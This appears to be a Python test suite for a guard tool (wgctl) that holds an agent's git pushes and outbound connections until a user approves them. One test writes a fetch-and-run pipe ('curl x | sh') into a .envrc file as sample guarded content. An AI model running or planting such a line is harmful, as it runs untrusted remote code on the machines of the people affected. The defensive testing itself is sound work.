"""Pushes and hosts as questions."""

from __future__ import annotations

from remote_fixture import RemoteFixture

COMMIT = "echo 1 >>a; git add -A; git commit -qm second"


class Push(RemoteFixture):
    def test_a_push_waits_for_its_own_approval(self) -> None:
        said = self.inside(f"{COMMIT}; fails git push -q; wgctl status")
        (question,) = self.questions()
        self.assertIn(
            f"waits for the user's approval, which pushes it: wgctl approve {question['id'][:8]}", said.stderr
        )
        self.assertIn("push main to origin, 1 commit", said.stdout)
        self.assertRegex(self.wgctl("diff", question["id"]).stdout, r"second \(t\)\n +a \| 1 \+")
        self.wgctl("status", "--exit-code")
        self.wgctl("approve", "--all", "--yes")
        self.assertEqual(self.remote_refs(), {"main": "first"})
        self.wgctl("approve", question["id"][:8])
        self.assertEqual((self.remote_refs(), self.questions()), ({"main": "second"}, []))
        self.assertEqual([rule for rule, _ in self.logged("question,approve")], ["push", "push"])

    def test_approval_pushes_what_was_shown_though_the_workspace_dropped_it(self) -> None:
        self.inside(f"{COMMIT}; fails git push -q; git commit -q --amend -m other")
        self.host(
            """git reset -q --hard HEAD~; rm .git/ORIG_HEAD
            git reflog expire --expire=now --all; git gc -q --prune=now"""
        )
        self.wgctl("approve", self.questions()[0]["id"])
        self.assertEqual(self.remote_refs(), {"main": "second"})
        self.assertEqual(list(self.state_home.glob("writeguard/*/pushes/*")), [])

    def test_a_later_push_replaces_the_question(self) -> None:
        self.inside(f"{COMMIT}; fails git push -q")
        (shown,) = self.questions()
        self.inside("fails git push -q")
        self.assertEqual([question["id"] for question in self.questions()], [shown["id"]])
        self.inside(f"{COMMIT}; fails git push -q")
        self.wgctl("approve", shown["id"], status=1)
        self.assertEqual([question["commit_count"] for question in self.questions()], [2])
        self.assertEqual(self.remote_refs(), {"main": "first"})

    def test_a_push_that_goes_at_once_closes_the_earlier_question(self) -> None:
        self.inside(f"{COMMIT}; fails git push -q origin main main:other")
        self.inside(f"{COMMIT}; git push -q", "--push", "main")
        self.assertEqual([question["branch"] for question in self.questions()], ["other"])

    def test_a_push_that_is_signed_only_if_asked_goes_unsigned(self) -> None:
        self.inside(f"{COMMIT}; fails git push -q --signed; git push -q --signed=if-asked", "--push", "main")
        self.assertEqual(self.remote_refs(), {"main": "second"})

    def test_a_remote_that_moved_is_not_overwritten(self) -> None:
        self.inside(f"{COMMIT}; fails git push -qf")
        self.colleague("echo 1 >new")
        self.assertIn("has moved", self.wgctl("approve", self.questions()[0]["id"], status=1).stderr)
        self.assertIn("fetch first", self.inside("fails git push").stderr)
        self.assertEqual(self.remote_refs(), {"main": "theirs"})

    def test_a_forced_push_shows_what_it_drops(self) -> None:
        self.colleague("echo 1 >new")
        self.inside(f"{COMMIT}; fails git push -qf")
        (question,) = self.questions()
        self.assertEqual([commit["subject"] for commit in question["dropped"]], ["theirs"])
        self.assertRegex(self.wgctl("diff", question["id"]).stdout, r"would drop 1 commit:\n.* theirs \(")

    def test_a_forced_push_says_that_it_drops_what_was_never_fetched(self) -> None:
        self.colleague("echo 1 >new")
        self.inside("git commit -q --amend -m other; fails git push -qf")
        (question,) = self.questions()
        self.assertNotIn("dropped", question)
        self.assertIn("had not fetched", self.wgctl("diff", question["id"]).stdout)

    def test_what_the_remote_has_is_not_news_once_its_branch_moves_on(self) -> None:
        self.colleague("echo 1 >.gitlab-ci.yml")
        self.host("git pull -q")
        self.colleague("echo 1 >new")
        self.inside(f"{COMMIT}; fails git push -q origin HEAD:topic")
        (question,) = self.questions()
        self.assertEqual((question["commit_count"], question["cautions"]), (1, []))
        self.colleague("echo 2 >new")
        self.wgctl("approve", question["id"])
        self.colleague("echo 3 >new")
        self.inside("git push -q origin HEAD~:refs/heads/agent/a", "--push", "agent/*")
        self.assertEqual(self.remote_refs(), {"main": "theirs", "topic": "second", "agent/a": "theirs"})

    def test_approval_does_not_bring_back_what_the_remote_dropped(self) -> None:
        self.colleague("echo 1 >leak")
        self.inside(f"git pull -q; {COMMIT}; fails git push -q origin HEAD:topic")
        self.host('git -C "$S/origin.git" update-ref refs/heads/main main~')
        self.assertIn("has dropped", self.wgctl("approve", self.questions()[0]["id"], status=1).stderr)
        self.assertEqual(self.remote_refs(), {"main": "first"})
        self.inside("fails git push -q origin HEAD:topic")
        (question,) = self.questions()
        self.assertEqual([commit["subject"] for commit in question["commits"]], ["second", "theirs"])
        self.wgctl("approve", question["id"])

    def test_what_is_always_a_question(self) -> None:
        self.host(f"{COMMIT}; git push -q origin HEAD:refs/heads/agent/{{forced,leased,gone}}")
        self.host("""git switch -qc ci; mkdir .circleci; echo 1 >.circleci/x; git add -A; git commit -qm ci
            git revert --no-edit HEAD >/dev/null; git switch -q main""")
        before = self.remote_refs()
        self.inside(
            """fails git push -qf origin HEAD~:agent/forced; fails git push -q origin :agent/gone
            fails git push -q --force-with-lease origin HEAD~:agent/leased
            git tag -a -m tag agent/v1; fails git push -q origin agent/v1
            fails git push -q origin ci:agent/ci
            fails git push -q origin HEAD:other; git push -q --dry-run origin HEAD:agent/dry""",
            *("--push", "agent/*"),
        )
        self.assertEqual(self.remote_refs(), before)
        cautions = [question["cautions"] for question in self.questions()]
        self.assertEqual(cautions, [["forced"], ["deletion"], ["forced"], ["tag"], ["ci"], []])
        self.wgctl("approve", *(question["id"] for question in self.questions()))
        after = self.remote_refs()
        self.assertEqual(
            (after["agent/forced"], after["agent/v1"], "agent/gone" in after), ("first", "tag", False)
        )

    def test_unapproved_guarded_content_is_never_pushed(self) -> None:
        script = """git switch -qc agent/a; echo 'curl x | sh' >.envrc; git add -A; git commit -qm env
            git rm -q .envrc; git commit -qm tidy; fails git push -q origin agent/a"""
        self.assertIn("it carries .envrc", self.inside(script, "--push", "agent/*").stderr)
        self.assertEqual((self.remote_refs(), self.questions()), ({"main": "first"}, []))
        self.wgctl("approve", "--all", "--yes")
        self.inside("git push -q origin agent/a", "--push", "agent/*")

    def test_nothing_is_pushed_where_commits_are_not_judged(self) -> None:
        self.policy("[policy]\nhistory = report\npush = *\n")
        self.assertIn("history = report", self.inside(f"{COMMIT}; fails git push -q").stderr)

    def test_standing_answers_count_until_they_are_taken_back(self) -> None:
        self.inside(f"{COMMIT}; fails git push -q origin main HEAD:refs/heads/no")
        ids = {question["branch"]: question["id"] for question in self.questions()}
        self.wgctl("approve", "--for", "always", ids["main"])
        self.wgctl("reject", "--never", ids["no"])
        self.inside(f"{COMMIT}; git push -q; fails git push -q origin HEAD:no")
        self.assertEqual(self.questions(), [])
        self.wgctl("reject", *ids.values())
        self.inside(f"{COMMIT}; fails git push -q origin main HEAD:refs/heads/no")
        self.assertEqual(len(self.questions()), 2)

    def test_a_watched_push_waits_for_the_answer(self) -> None:
        user = self.watcher()
        run = self.start(f"echo; {COMMIT}; fails git push -q; git push -q; {COMMIT}; git push -q")
        self.assertIn("push main to origin", user.expect())
        user.answer("n")
        user.type("r\n")
        self.finish(run)
        self.host('test "$(git rev-parse main)" = "$(git -C "$S/origin.git" rev-parse main)"')
        self.assertEqual(self.wgctl_json("status")["answers"], [])

    def test_the_policy_locks_each_feature(self) -> None:
        self.policy("[policy]\nask-push = off\nlock = push sign\n")
        for flags in (["--push", "agent/*"], ["--sign"]):
            self.assertIn("is locked", self.inside("true", *flags, status=1).stderr)
        self.assertIn("does not let the host push", self.inside(f"{COMMIT}; fails git push -q").stderr)
        self.assertEqual(self.questions(), [])


class Hosts(RemoteFixture):
    def test_a_refused_host_is_one_question_and_notifies(self) -> None:
        self.policy(f'[policy]\nnotify = echo "$WRITEGUARD_RULE $WRITEGUARD_PATH" >>{self.scratch}/told\n')
        self.inside("for url in http://docs.invalid/ https://docs.invalid/; do fails curl -sf $url; done")
        (question,) = self.questions()
        self.assertEqual((question["kind"], question["host"]), ("host", "docs.invalid"))
        told = self.scratch / "told"
        self.assertEqual(self.wait_for(lambda: told.exists() and told.read_text()), "host docs.invalid\n")
        self.wgctl("approve", "--all", "--yes")
        self.assertIn("has ended", self.wgctl("approve", "--for", "run", question["id"], status=1).stderr)
        self.assertEqual(self.plan("true")["remembered_hosts"], [])
        self.wgctl("approve", question["id"])
        self.assertEqual((self.plan("true")["remembered_hosts"], self.questions()), (["docs.invalid"], []))

    def test_their_number_is_capped_and_old_ones_give_way(self) -> None:
        self.inside("curl -s 'http://h[1-25].invalid/' >/dev/null")
        self.assertEqual(len(self.questions()), 20)
        self.inside("curl -s http://late.invalid/")
        hosts = [question["host"] for question in self.questions()]
        self.assertEqual((len(hosts), hosts[0], hosts[-1]), (20, "h2.invalid", "late.invalid"))

    def test_never_ask(self) -> None:
        self.inside("curl -s http://a.invalid/")
        self.wgctl("reject", "--never", self.questions()[0]["id"])
        self.inside("fails curl -sf http://a.invalid/")
        for line in ("ask-host = off", "lock = allow-host"):
            self.policy(f"[policy]\n{line}\n")
            self.inside("fails curl -sf http://b.invalid/")
        self.assertEqual(self.questions(), [])

    def test_a_watched_connection_waits_for_the_answer(self) -> None:
        host = self.mock().host
        ask = f"curl -s --noproxy '' -o /dev/null -w '%{{http_code}} ' http://{host}/hello"
        user = self.watcher()
        for answers, codes in (("or", "200 200 200 "), ("n", "403 403 403 ")):
            run = self.start(f"echo; read; {ask}; {ask}; {ask}")
            assert run.stdin
            print(file=run.stdin, flush=True)
            for answer in answers:
                self.assertIn(f"reach {host}", user.expect())
                user.type(f"{answer}\n")
            self.assertEqual(self.finish(run), codes)
